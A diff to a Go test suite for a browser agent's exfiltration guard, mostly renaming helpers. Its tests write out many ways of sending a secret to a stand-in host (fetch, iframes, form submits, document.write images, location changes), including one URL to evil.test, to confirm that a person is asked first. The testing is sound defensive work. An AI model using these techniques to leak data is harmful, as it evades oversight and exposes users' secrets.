@@ -24,7 +24,7 @@ const (
 	signInPage = `<form method=post action=/session><input name=user value=ann><input name=password type=password value=hunter22><button>Sign in</button></form>`
 )
 
-type desk struct {
+type fixture struct {
 	*testing.T
 	*operator.Operator
 	origin  *testenv.Origin
@@ -58,22 +58,22 @@ func site(w http.ResponseWriter, r *http.Request) {
 	}
 }
 
-func newDesk(t *testing.T, private string) *desk {
+func newFixture(t *testing.T, private string) *fixture {
 	origin := testenv.NewOrigin(t, http.HandlerFunc(site))
 	serve := cdptest.StartServe(t, "version: 1\nname: p\nhosts: {write: [app.test, login.test], read: [docs.test], assets: [cdn.test], private: ["+private+"]}\n"+
 		"allow: {popups: [docs.test]}\ncommits: {hold: 1m}\nbrowser: {path: "+testenv.HeadlessShell(t)+"}\n"+origin.Upstream("app.test", "login.test", "docs.test", "cdn.test"))
-	d := &desk{T: t, Operator: operator.At(t, serve.StateDir), origin: origin, serve: serve, browser: serve.Connect(t)}
+	d := &fixture{T: t, Operator: operator.At(t, serve.StateDir), origin: origin, serve: serve, browser: serve.Connect(t)}
 	d.tab = d.browser.NewPage(t, "")
 	return d
 }
 
-func armed(t *testing.T) *desk {
-	d := newDesk(t, "app.test")
+func withActiveGuard(t *testing.T) *fixture {
+	d := newFixture(t, "app.test")
 	d.visit("https://app.test/home", "https://docs.test/start")
 	return d
 }
 
-func (d *desk) visit(addresses ...string) {
+func (d *fixture) visit(addresses ...string) {
 	for _, address := range addresses {
 		d.tab.Navigate(d.T, address)
 	}
@@ -86,11 +86,11 @@ func start(s *cdptest.Session, method string, p params) chan error {
 	return done
 }
 
-func (d *desk) script(code string) chan error {
+func (d *fixture) script(code string) chan error {
 	return start(d.tab, "Runtime.evaluate", params{"expression": code, "userGesture": true})
 }
 
-func (d *desk) typeKeys(text string) chan error {
+func (d *fixture) typeKeys(text string) chan error {
 	done := make(chan error, 1)
 	go func() {
 		var err error
@@ -104,7 +104,7 @@ func (d *desk) typeKeys(text string) chan error {
 	return done
 }
 
-func (d *desk) signIn(host string) {
+func (d *fixture) signIn(host string) {
 	d.visit("https://" + host + "/login")
 	done := d.script(`document.querySelector("button").click()`)
 	d.Approve(d.Await(func(q operator.Question) bool { return q.Kind == "sign_in" }).ID)
@@ -114,12 +114,12 @@ func (d *desk) signIn(host string) {
 	d.tab.WaitEvent(d.T, "Page.frameNavigated", "app.test/home")
 }
 
-func (d *desk) question() operator.Question {
+func (d *fixture) question() operator.Question {
 	d.Helper()
 	return d.wantExfiltration(d.Await(nil))
 }
 
-func (d *desk) wantExfiltration(q operator.Question) operator.Question {
+func (d *fixture) wantExfiltration(q operator.Question) operator.Question {
 	d.Helper()
 	if q.Kind != "exfiltration" {
 		d.Fatalf("the question is %s", q.Raw)
@@ -128,14 +128,14 @@ func (d *desk) wantExfiltration(q operator.Question) operator.Question {
 }
 
 // reloadQuestion is question after a reload, where the gate may be unable to tell who asked for the page's logo, and ask about that first.
-func (d *desk) reloadQuestion() operator.Question {
+func (d *fixture) reloadQuestion() operator.Question {
 	d.Helper()
 	return d.wantExfiltration(d.Await(func(q operator.Question) bool { return q.Request.URL != "https://cdn.test/logo.png" }))
 }
 
 func leaks(a testenv.Arrival) bool { return strings.Contains(a.Path+a.Query, secret) }
 
-func (d *desk) wantNoLeak() {
+func (d *fixture) wantNoLeak() {
 	d.Helper()
 	for _, a := range d.origin.Arrivals() {
 		if leaks(a) {
@@ -144,7 +144,7 @@ func (d *desk) wantNoLeak() {
 	}
 }
 
-func (d *desk) wantQuestions(want int) {
+func (d *fixture) wantQuestions(want int) {
 	d.Helper()
 	d.serve.Stop(d.T)
 	got := 0
@@ -158,19 +158,19 @@ func (d *desk) wantQuestions(want int) {
 	}
 }
 
-func TestEachKindOfPrivateThingArmsTheBreaker(t *testing.T) {
+func TestEachKindOfPrivateThingActivatesTheGuard(t *testing.T) {
 	for name, c := range map[string]struct {
 		private string
-		gain    func(*desk)
+		gain    func(*fixture)
 	}{
-		"a sign-in":      {"", func(d *desk) { d.signIn("app.test") }},
-		"a private host": {"app.test", func(d *desk) { d.visit("https://app.test/home") }},
-		"imported cookies": {"", func(d *desk) {
+		"a sign-in":      {"", func(d *fixture) { d.signIn("app.test") }},
+		"a private host": {"app.test", func(d *fixture) { d.visit("https://app.test/home") }},
+		"imported cookies": {"", func(d *fixture) {
 			d.browser.Must(d.T, "Storage.setCookies", params{"cookies": []params{{"name": "id", "value": "1", "domain": "app.test"}}})
 		}},
 	} {
 		t.Run(name, func(t *testing.T) {
-			d := newDesk(t, c.private)
+			d := newFixture(t, c.private)
 			c.gain(d)
 			d.visit("https://docs.test/start")
 			done := start(d.tab, "Page.navigate", params{"url": "https://docs.test/log?token=" + secret})
@@ -190,7 +190,7 @@ func TestEachKindOfPrivateThingArmsTheBreaker(t *testing.T) {
 }
 
 func TestWorkOnOneSiteAsksNothing(t *testing.T) {
-	work := func(d *desk, hosts ...string) {
+	work := func(d *fixture, hosts ...string) {
 		for _, host := range hosts {
 			d.visit("https://" + host + "/orders?id=" + secret)
 			d.tab.Eval(d.T, `document.querySelector("input").focus(); fetch("https://cdn.test/x", {mode: "no-cors"})`)
@@ -200,18 +200,18 @@ func TestWorkOnOneSiteAsksNothing(t *testing.T) {
 		}
 		d.wantQuestions(0)
 	}
-	t.Run("signed in", func(t *testing.T) { d := newDesk(t, ""); d.signIn("app.test"); work(d, "app.test") })
+	t.Run("signed in", func(t *testing.T) { d := newFixture(t, ""); d.signIn("app.test"); work(d, "app.test") })
 	t.Run("single sign-on", func(t *testing.T) {
-		d := newDesk(t, "")
+		d := newFixture(t, "")
 		d.visit("https://app.test/welcome")
 		d.signIn("login.test")
 		work(d, "app.test")
 	})
-	t.Run("nothing private", func(t *testing.T) { work(newDesk(t, "login.test"), "app.test", "docs.test", "app.test") })
+	t.Run("nothing private", func(t *testing.T) { work(newFixture(t, "login.test"), "app.test", "docs.test", "app.test") })
 }
 
 func TestALinkFollowedRightAfterASignInLeadsToAnotherHost(t *testing.T) {
-	d := newDesk(t, "")
+	d := newFixture(t, "")
 	d.signIn("app.test")
 	d.tab.Eval(t, `new Promise(done => document.readyState === "complete" ? done() : onload = () => done())`)
 	d.tab.Eval(t, `document.links[1].click()`)
@@ -222,7 +222,7 @@ func TestALinkFollowedRightAfterASignInLeadsToAnotherHost(t *testing.T) {
 }
 
 func TestLinksAndThePagesOwnRequestsAskNothing(t *testing.T) {
-	d := armed(t)
+	d := withActiveGuard(t)
 	d.visit("https://docs.test/next?page=2#top", "https://app.test/home", "about:blank", "https://evil.test/?"+secret, "https://docs.test/start", "https://docs.test/next?page=2")
 	d.tab.Eval(t, `const href = document.links[0].href; void loadMore().then(() => setTimeout(() => document.links[1].click()))`)
 	for _, path := range []string{"/more", "/manual"} {
@@ -232,7 +232,7 @@ func TestLinksAndThePagesOwnRequestsAskNothing(t *testing.T) {
 }
 
 func TestTypingAsksOnceForEachField(t *testing.T) {
-	d := armed(t)
+	d := withActiveGuard(t)
 	d.tab.Eval(t, `document.querySelector("textarea").focus()`)
 	done := start(d.tab, "Input.insertText", params{"text": secret})
 	q := d.question()
@@ -257,11 +257,11 @@ func TestTypingAsksOnceForEachField(t *testing.T) {
 
 func TestWhatTheAgentSendsWaitsForAPerson(t *testing.T) {
 	const to = "https://docs.test/log?d=" + secret
-	script := func(code string) func(*desk) {
-		return func(d *desk) { d.script(strings.ReplaceAll(code, "TO", `"`+to+`"`)) }
+	script := func(code string) func(*fixture) {
+		return func(d *fixture) { d.script(strings.ReplaceAll(code, "TO", `"`+to+`"`)) }
 	}
-	ways := map[string]func(*desk){
-		"new tab":    func(d *desk) { start(&d.browser.Session, "Target.createTarget", params{"url": to}) },
+	ways := map[string]func(*fixture){
+		"new tab":    func(d *fixture) { start(&d.browser.Session, "Target.createTarget", params{"url": to}) },
 		"fetch":      script(`fetch(TO)`),
 		"late fetch": script(`setTimeout(() => fetch(TO), 2200)`),
 		"busy fetch": script(`fetch(TO);` + spin("900")),
@@ -271,21 +271,21 @@ func TestWhatTheAgentSendsWaitsForAPerson(t *testing.T) {
 		"frame":      script(`document.body.append(Object.assign(document.createElement("iframe"), {src: TO}))`),
 		"location":   script(`location = TO`),
 		"form":       script(`document.querySelector("input").value = "` + secret + `"; document.forms[0].submit()`),
-		"made link": func(d *desk) {
+		"made link": func(d *fixture) {
 			d.tab.Eval(d.T, `document.links[0].href = "`+to+`"`)
 			start(d.tab, "Page.navigate", params{"url": to})
 		},
 		"written page": script(`document.open(); document.write("<img src=" + TO + ">"); document.close()`),
-		"after a cookie": func(d *desk) {
+		"after a cookie": func(d *fixture) {
 			d.browser.Must(d.T, "Storage.setCookies", params{"cookies": []params{{"name": "a", "value": "1", "domain": "docs.test"}}})
 			script(`fetch(TO)`)(d)
 		},
-		"from the private page": func(d *desk) { d.visit("https://app.test/home"); script(`fetch(TO, {mode: "no-cors"})`)(d) },
+		"from the private page": func(d *fixture) { d.visit("https://app.test/home"); script(`fetch(TO, {mode: "no-cors"})`)(d) },
 	}
 	for name, send := range ways {
 		t.Run(name, func(t *testing.T) {
 			t.Parallel()
-			d := armed(t)
+			d := withActiveGuard(t)
 			send(d)
 			q := d.question()
 			if d.wantNoLeak(); !strings.Contains(q.Raw, secret) {
